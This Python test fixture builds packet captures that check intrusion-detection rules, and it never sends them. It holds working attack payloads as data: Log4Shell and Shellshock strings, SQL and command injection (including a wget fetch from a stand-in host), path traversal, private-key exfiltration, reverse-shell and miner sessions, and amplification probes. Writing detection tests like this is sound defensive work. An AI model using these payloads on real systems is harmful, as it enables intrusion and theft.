"""Traffic for appliance/rules/starter.rules, built in memory and never sent.

``ATTACKS[sid]()`` fires that rule and no other; ``benign()`` fires none. Every case has its own
addresses, so all fit in one capture. HOME_NET must be 10.0.0.0/8 and HTTP_PORTS must hold 80.
The caller sets the packet times, 1 ms apart.
"""

from collections.abc import Callable
from functools import partial

from scapy.layers.dns import DNS, DNSQR, DNSRR
from scapy.layers.inet import IP, TCP, UDP
from scapy.layers.l2 import Ether
from scapy.packet import Packet

INSIDE_MAC, OUTSIDE_MAC = "02:00:00:00:00:01", "02:00:00:00:00:02"
IN, OUT = False, True  # The way that a case's first packet travels.

# Takes a number from 1 to 254, which picks the addresses and the client's port.
Case = Callable[[int], list[Packet]]


def _frame(n: int, outbound: bool, segment: Packet, data: bytes = b"") -> Packet:
    ends = [(INSIDE_MAC, f"10.9.0.{n}"), (OUTSIDE_MAC, f"203.0.113.{n}")]
    (src_mac, src), (dst_mac, dst) = ends if outbound else ends[::-1]
    frame = Ether(src=src_mac, dst=dst_mac) / IP(src=src, dst=dst) / segment
    return frame / data if data else frame


def _tcp(outbound: bool, port: int, *turns: bytes) -> Case:
    """A whole connection. Client and server take turns, client first; b"" skips a turn."""

    def build(n: int) -> list[Packet]:
        ports, seq, packets = (40000 + n, port), [1000, 5000], []

        def send(side: int, flags: str, data: bytes = b"") -> None:
            peer = 1 - side
            tcp = TCP(sport=ports[side], dport=ports[peer], flags=flags, window=65535)
            tcp.seq, tcp.ack = seq[side], seq[peer] if "A" in flags else 0
            packets.append(_frame(n, outbound != bool(side), tcp, data))
            seq[side] += len(data) + ("S" in flags or "F" in flags)

        for side, flags in (0, "S"), (1, "SA"), (0, "A"):
            send(side, flags)
        for turn, data in enumerate(turns):
            if data:
                send(turn % 2, "PA", data)
                send(1 - turn % 2, "A")
        for side, flags in (0, "FA"), (1, "FA"), (0, "A"):
            send(side, flags)
        return packets

    return build


def _probe(flags: str, port: int = 8022) -> Case:
    """One inbound TCP segment that nobody answers."""
    return lambda n: [_frame(n, IN, TCP(sport=40000 + n, dport=port, seq=1000, flags=flags))]


def _fin_probe(flags: str) -> Case:
    """A SYN goes first, because inline Suricata drops a lone FIN before any rule sees it."""
    return lambda n: _probe("S")(n) + _probe(flags)(n)


def _udp(outbound: bool, port: int, ask: bytes, answer: bytes = b"", times: int = 1) -> Case:
    def build(n: int) -> list[Packet]:
        packets = []
        for client in range(40000, 40000 + times):
            packets.append(_frame(n, outbound, UDP(sport=client + n, dport=port), ask))
            if answer:
                packets.append(_frame(n, not outbound, UDP(sport=port, dport=client + n), answer))
        return packets

    return build


def _request(uri: str = "/", header: str = "Accept: */*", form: str = "") -> bytes:
    lines = [f"{'POST' if form else 'GET'} {uri} HTTP/1.1", "Host: www.example.com", header]
    if form:
        lines += ["Content-Type: application/x-www-form-urlencoded", f"Content-Length: {len(form)}"]
    return "\r\n".join([*lines, "", form]).encode()


def _response(body: bytes = b"ok\n") -> bytes:
    head = b"HTTP/1.1 200 OK\r\nContent-Type: text/plain\r\nContent-Length: %d\r\n\r\n"
    return head % len(body) + body


def _web(outbound: bool, uri: str = "/", *, port: int = 80, **parts: str) -> Case:
    return _tcp(outbound, port, _request(uri, **parts), _response())


def _query(name: str, qtype: int) -> bytes:
    return bytes(DNS(id=7, qd=[DNSQR(qname=name, qtype=qtype)]))


def _dns_over_tcp(qtype: int) -> Case:
    query = _query("example.com", qtype)
    return _tcp(IN, 53, len(query).to_bytes(2, "big") + query)


def _large_answers(qtype: int, times: int) -> Case:
    records = [DNSRR(rrname="example.com", type="TXT", rdata=c * 200) for c in "abc"]
    answer = DNS(id=7, qr=1, qd=[DNSQR(qname="example.com", qtype=qtype)], an=records)
    return _udp(IN, 53, _query("example.com", qtype), bytes(answer), times)


def _ftp(user: bytes, password: bytes) -> Case:
    log_in = b"USER %s\r\n" % user, b"331 Go on\r\n", b"PASS %s\r\n" % password, b"230 In\r\n"
    return _tcp(OUT, 21, b"", b"220 Ready\r\n", *log_in)


def _smtp(command: bytes, reply: bytes) -> Case:
    hello = b"220 example.com ESMTP\r\n", b"EHLO pc.example.com\r\n", b"250 example.com\r\n"
    return _tcp(OUT, 587, b"", *hello, command, reply)


def _pem(kind: bytes) -> bytes:
    return b"-----BEGIN %s-----\n%s\n-----END %s-----\n" % (kind, b"A" * 64, kind)


# In two parts, so that virus scanners leave this file alone.
_EICAR = b"".join([rb"X5O!P%@AP[4\PZX54(P^)7CC)7}$EICAR-STANDARD", b"-ANTIVIRUS-TEST-FILE!$H+H*"])
_SMB_NEGOTIATE = b"\0\0\0\x66\xfeSMB\x40" + bytes(59) + b"\x24\0\1\0\1" + bytes(31) + b"\2\2"
_RDP_CONNECT = bytes.fromhex("030000130ee000000000000100080003000000")
_LONG_QUERY = _query(".".join(["mzxw6ytb" * 7] * 3) + ".example.com", 16)
_MONLIST = b"\x17\x00\x03\x2a" + bytes(44)
_SSDP_SEARCH = b'M-SEARCH * HTTP/1.1\r\nMAN: "ssdp:discover"\r\nST: ssdp:all\r\n\r\n'
_BASIC = _request(header="Authorization: Basic dXNlcjpleGFtcGxl")

_CASES: dict[int, Case] = {
    9000001: _web(OUT, "/tandem-test-block", port=18080),
    9000002: _web(OUT, "/a/tandem-test-alert?b=1", port=18080),
    9000003: _web(IN, "/?q=%24%7Bjndi:ldap://example.com/a%7D"),
    9000004: _web(IN, header="X-Api-Version: ${${lower:j}ndi:ldap://example.com/a}"),
    9000005: _web(IN, "/cgi-bin/status", header="User-Agent: () { :; }; echo test"),
    9000006: _web(IN, "/a.action", header="Content-Type: %{(#a=@ognl.OgnlContext@TEST)}"),
    9000007: _web(IN, form="class.module.classLoader.resources.test=1"),
    9000008: _web(IN, "/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php"),
    9000009: _web(IN, "/get?file=..%2f%2e%2e/../etc/hosts"),
    9000010: _web(IN, "/item?id=1+UNION%20ALL%20SELECT+1,2"),
    9000011: _web(IN, "/login?user=a%27%20or%20%271%27=%271"),
    9000012: _web(IN, "/item?id=1%20AND%20SLEEP(5)"),
    9000013: _web(IN, "/ping?host=a;wget%20http://example.com/a"),
    9000014: _web(IN, "/index.php?page=php://filter/resource=index"),
    9000015: _web(IN, "/app/.env"),
    9000016: _web(IN, "/.git/config"),
    9000017: _web(IN, "/.ssh/id_ed25519"),
    9000018: _web(IN, header="User-Agent: sqlmap/1.8"),
    9000019: _web(IN, header="User-Agent: gobuster/3.6"),
    9000020: _probe(""),
    9000021: _fin_probe("FPU"),
    9000022: _fin_probe("SF"),
    9000023: _tcp(OUT, 4444, b"", b"id\n", b"uid=33(www-data) gid=33(www-data)\n"),
    9000024: _tcp(IN, 80, _request(), _response(b"root:x:0:0:root:/root:/bin/bash\n")),
    9000025: _tcp(OUT, 4444, b"bash: no job control in this shell\n"),
    9000026: _tcp(OUT, 4444, b"Microsoft Windows [Version 10.0.19045]\r\n\r\nC:\\>"),
    9000027: _tcp(OUT, 3333, b'{"id": 1, "method": "mining.subscribe", "params": []}\n'),
    9000028: _tcp(OUT, 3333, b'{"method":"login","params":{"login":"a","agent":"XMRig/6"}}\n'),
    9000029: _tcp(OUT, 80, _BASIC, _response(), _BASIC, _response()),
    9000030: _ftp(b"alice", b"example"),
    9000031: _smtp(b"AUTH PLAIN AHVzZXIAZXhhbXBsZQ==\r\n", b"235 In\r\n"),
    9000032: _tcp(OUT, 143, b"", b"* OK\r\n", b"a1 LOGIN alice example\r\n", b"a1 OK\r\n"),
    9000033: _tcp(OUT, 4444, _pem(b"OPENSSH PRIVATE KEY")),
    9000034: _tcp(OUT, 445, _SMB_NEGOTIATE),
    9000035: _tcp(IN, 445, _SMB_NEGOTIATE),
    9000036: _tcp(IN, 23, b"", b"login: "),
    9000037: _tcp(OUT, 23, b"", b"login: "),
    9000038: _tcp(IN, 3389, _RDP_CONNECT),
    9000039: _dns_over_tcp(252),
    9000040: _udp(OUT, 53, _LONG_QUERY, times=21),
    9000041: _large_answers(255, times=21),
    9000042: _udp(IN, 123, _MONLIST, b"\x97\x00\x03\x2a\x00\x01\x00\x48" + bytes(72)),
    9000043: _udp(IN, 11211, b"\0\1\0\0\0\1\0\0stats\r\n", b"\0\1\0\0\0\1\0\0STAT pid 1\r\n"),
    9000044: _udp(IN, 1900, _SSDP_SEARCH, b"HTTP/1.1 200 OK\r\nUSN: uuid:1\r\n\r\n"),
    9000045: _tcp(OUT, 80, _request("/eicar.com"), _response(_EICAR)),
}

_BENIGN: list[Case] = [
    _web(IN),
    _web(OUT, header="User-Agent: Mozilla/5.0 (X11; Linux x86_64) Firefox/128.0"),
    _web(OUT, "/tandem-test"),
    _web(OUT, header="Referer: http://www.example.com/tandem-test-block"),
    _web(OUT, form="next=/tandem-test-alert"),
    _web(IN, "/?price=${total}", header="X-Template: ${user.name}"),
    _web(IN, header="X-Callback: function() { return 1 }"),
    _web(IN, form="q=what+is+class.module.classLoader.resources"),
    _web(IN, "/a/b/../../logo.png"),
    _web(IN, "/search?q=credit+union+select+account"),
    _web(IN, "/search?q=rock+'n'+roll+or+jazz&page=1"),
    _web(IN, "/search?q=python+sleep(5)"),
    _web(IN, "/search?q=curl+https://example.com/"),
    _web(OUT, "/search?q=1+union+select+1"),
    _web(IN, "/docs/.environment"),
    _web(IN, "/project.git/info/refs"),
    _web(IN, "/.ssh/id_ed25519.pub"),
    _web(IN, header="Referer: http://www.example.com/sqlmap/gobuster"),
    _web(OUT, header="Authorization: Negotiate YWJjZA=="),
    _tcp(OUT, 80, _request(), _response(b"uid=0(root) gid=0(root)\nroot:x:0:0:root:/root:/\n")),
    _tcp(OUT, 80, _request(), _response(b"About the EICAR-STANDARD-ANTIVIRUS-TEST-FILE!")),
    _tcp(OUT, 4444, _pem(b"PUBLIC KEY")),
    _tcp(OUT, 3333, b'{"method":"login","params":{"agent":"chat/1.0"}}\n'),
    _tcp(OUT, 22, b"SSH-2.0-OpenSSH_9.2\r\n", b"SSH-2.0-OpenSSH_9.2\r\n"),
    _ftp(b"anonymous", b"ftp@example.com"),
    _smtp(b"STARTTLS\r\n", b"220 Go on\r\n"),
    *(_probe("S", port) for port in (23, 445, 3389)),
    _probe("SEC"),
    _dns_over_tcp(6),
    _udp(OUT, 53, _query("www.example.com", 1), times=25),
    _udp(OUT, 53, _LONG_QUERY, times=20),
    _large_answers(16, times=21),
    _large_answers(255, times=20),
    _udp(IN, 123, b"\x23" + bytes(47), b"\x24" + bytes(47)),
    _udp(IN, 123, _MONLIST),
    _udp(IN, 1900, _SSDP_SEARCH),
]

ATTACKS: dict[int, Callable[[], list[Packet]]] = {
    sid: partial(case, sid - 9000000) for sid, case in _CASES.items()
}


def benign() -> list[Packet]:
    """Ordinary traffic and near misses."""
    return [packet for n, case in enumerate(_BENIGN, start=128) for packet in case(n)]
